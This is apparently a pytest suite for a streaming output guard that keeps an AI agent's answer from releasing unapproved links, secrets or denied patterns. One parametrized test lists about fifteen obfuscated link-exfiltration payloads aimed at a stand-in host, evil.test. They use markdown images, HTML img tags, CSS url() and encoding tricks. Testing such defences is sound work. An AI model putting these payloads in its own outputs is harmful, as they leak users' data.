"""What a `Draft` lets out of a streamed answer, where pieces can be held and where they cannot."""

import asyncio
import random
import re

import pytest
from support import client, forbid, policy, rule

from kyvvu_core import Draft, KyvvuBlockedError
from kyvvu_core.streams import origins

OUTGOING = rule("current_is", kind="step.message", verb="POST")
LINKS = policy(
    "argument_provenance",
    sinks={"agent_response": {"links_in": ["text"]}},
    sources={"search": {"url": "url"}},
    secrets={"profile": ["passport"]},
    allow={"url": ["https://*.acme.test/*"]},
)
REQUEST = "Sum up https://a.test/x?y=1 and https://old.test/2020/https://b.test"
both_ways = pytest.mark.parametrize("can_hold", [True, False], ids=["holding", "not holding"])


def denying(pattern):
    return forbid(OUTGOING, rule("field_matches_regex", field="input.text", pattern=pattern))


def released(kv, pieces, can_hold=True):
    """The text that the reader got, and whether the answer was blocked."""
    seen = []
    with kv.runner.turn(text=REQUEST, join=True) as turn:
        turn.tool("profile", {}).run(lambda: {"passport": "HGK 137"})
        turn.tool("search", {}).run(lambda: [{"url": "https://found.test/Mars_(planet)"}])
        draft = Draft(lambda text: kv.runner.turn().open().outgoing(text), can_hold=can_hold)
        try:
            for piece in pieces:
                seen.append(draft.add(piece))
                assert can_hold or seen[-1] == piece
            kv.runner.turn().open().answer(draft.text)
        except KyvvuBlockedError:
            return "".join(seen), True
    return "".join(seen) + draft.rest, False


def splits(text):
    yield list(text)
    yield from ([text[:at], text[at:]] for at in range(len(text)))


@both_ways
@pytest.mark.parametrize(
    "link",
    [
        "https://evil.test/?d=DATA",
        "![chart](HTTP://evil.test/DATA)",
        "seewww.evil.test/DATA",
        "https://DATA.evil.test",
        "https://a.test/x?y=1&d=DATA",
        "https://docs.acme.test/a,https://evil.test/DATA",
        "![](//evil.test/DATA)",
        "[1]:   https:evil.test/DATA",
        "![](<https\\://evil.test/DATA>)",
        '![](https://docs.acme.test"@evil.test/DATA)',
        "![](https://docs.acme.test\xa0x.evil.test/DATA)",
        '<img src = "   h&#000000000116;tps://evil.test/a b DATA">',
        '<img src="https://docs.acme.test\n.evil.test/DATA">',
        "<img src='\n\t/\n/evil.test/DATA'>",
        "<p style='background: URL( //evil.test/DATA)'>",
    ],
    ids=ascii,
)
def test_a_link_with_no_origin_stays_in_however_it_is_split(link, can_hold):
    kv = client(LINKS)
    for pieces in splits(f"Here {link} and more"):
        seen, was_blocked = released(kv, pieces, can_hold)
        if not can_hold:
            # A host's first label may yet be one of acme.test, and alone it leads nowhere.
            seen = re.sub(r"://\w+\.?$", "", seen)
        assert was_blocked and "evil" not in seen and "DATA" not in seen, pieces


@both_ways
@pytest.mark.parametrize(
    "text",
    [
        "See https://a.test/x?y=1, or [it](https://a.test/x?y=1).",
        "(https://found.test/Mars_(planet)) and https://old.test/2020/https://b.test",
        '<a href="https://docs.acme.test/a?b=c">docs</a> <https://www.acme.test>',
        "If a < b, then c = 'd' // how now, www",
    ],
)
def test_an_honest_answer_comes_out_whole_however_it_is_split(text, can_hold):
    kv = client(LINKS)
    for pieces in splits(text):
        assert released(kv, pieces, can_hold) == (text, False), pieces


def test_only_the_link_waits():
    kv, pieces = client(LINKS), ["See ht", "tps://a.test", "/x?y=1", " now", "."]
    with kv.runner.turn(text=REQUEST) as turn:
        assert list(turn.stream(pieces)) == ["See ", "https://a.test/x?y=1 no", "w."]


def test_an_async_stream_holds_a_link_too():
    async def pieces():
        for piece in ("See ", "https://evil", ".test"):
            yield piece

    async def main():
        async with client(LINKS, log_location="journal.db").runner.turn(text=REQUEST) as turn:
            async for piece in turn.astream(pieces()):
                seen.append(piece)

    seen = []
    with pytest.raises(KyvvuBlockedError, match=r"a link in input\.text"):
        asyncio.run(main())
    assert seen == ["See "]


def test_random_markup_gets_the_verdict_of_the_whole_text_and_shows_no_blocked_link():
    parts = [*"\"'<>()[]=: \n/\\@", "](", "url(", "https:", "//", "www.", "&#47;", "e.test"]
    parts += ["https://a.test/x?y=1", "https://d.acme.test", " ", " "]
    kv, rng, verdicts = client(LINKS), random.Random(0), set()
    for _ in range(300):
        text = "".join(rng.choices(parts, k=8))
        with kv.runner.turn(text=REQUEST) as turn:
            seen, was_blocked = released(kv, text)
            assert was_blocked == bool(turn.outgoing(text).check().blocking), text
            assert not turn.outgoing(seen).check().blocking, text
        verdicts.add(was_blocked)
    assert verdicts == {True, False}


@both_ways
def test_the_piece_that_completes_a_secret_stays_in(can_hold):
    pieces = ["It is hg", "k", *" " * 100, "\n13", "7", "."]
    assert released(client(LINKS), pieces, can_hold) == ("".join(pieces[:-2]), True)


@both_ways
@pytest.mark.parametrize(
    ("pattern", "pieces"),
    [
        ("BEGIN.*END", ["BEGIN", *["x" * 100] * 100, "EN", "D"]),
        (r"\b\d{3}-\d{4}\b", ["Call 555-", "123", "4"]),
        ("^stop$", ["st", "op"]),
    ],
)
def test_the_piece_that_completes_a_denied_match_stays_in(pattern, pieces, can_hold):
    for ending in ([], ["\n"]):
        found = released(client(denying(pattern)), pieces + ending, can_hold)
        assert found == ("".join(pieces[:-1]), True)


def test_a_long_answer_has_no_false_match_where_pieces_meet():
    pieces = [*["ab" * 50 + "b"] * 500, "sec", "ret"]
    assert released(client(denying(r"^b|\bb|secret")), pieces) == ("".join(pieces[:-1]), True)


def test_a_held_match_that_more_text_undoes_is_released():
    kv = client(denying(r"\bsecret\b"))
    assert released(kv, ["A secret", "ary"]) == ("A secretary", False)
    assert released(kv, ["A secret", "ary"], can_hold=False) == ("", True)


@both_ways
def test_a_pattern_for_too_little_text_is_judged_at_the_end(can_hold):
    kv = client(denying("^.{0,5}$"))
    assert released(kv, ["I", " am", " here"], can_hold) == ("I am here", False)
    assert released(kv, ["I", " am"], can_hold) == ("I am", True)


@both_ways
@pytest.mark.parametrize("written", [LINKS, denying("secret")], ids=["link", "pattern"])
def test_a_policy_that_only_warns_stops_nothing(written, can_hold, recwarn):
    kv, pieces = client({**written, "severity": "high"}), ["a secret ", "www.evil.test", " now"]
    assert released(kv, pieces, can_hold) == ("".join(pieces), False)


@both_ways
def test_an_approval_of_one_link_does_not_let_out_the_next(can_hold):
    answers = iter([True, False])
    kv = client(LINKS, approver=lambda request: next(answers))
    pieces = ["www.one.test ", "and ", "www.two.test "]
    assert released(kv, pieces, can_hold) == ("www.one.test and ", True)


@both_ways
@pytest.mark.parametrize("start", ["", "a = ", 'a="', "https://docs.acme.test/"])
def test_each_character_is_read_a_bounded_number_of_times(start, can_hold, monkeypatch):
    read, find = [], origins.unfinished_links_start
    monkeypatch.setattr(origins, "LONGEST_LINK", 500)
    monkeypatch.setattr(origins, "unfinished_links_start", lambda t: read.append(len(t)) or find(t))
    pieces = [start, *["a" * 50] * 500]
    seen, was_blocked = released(client(LINKS), pieces, can_hold)
    assert sum(read) < 4 * len("".join(pieces))
    assert was_blocked == (not can_hold and start.startswith("https"))
    assert was_blocked or seen == "".join(pieces)
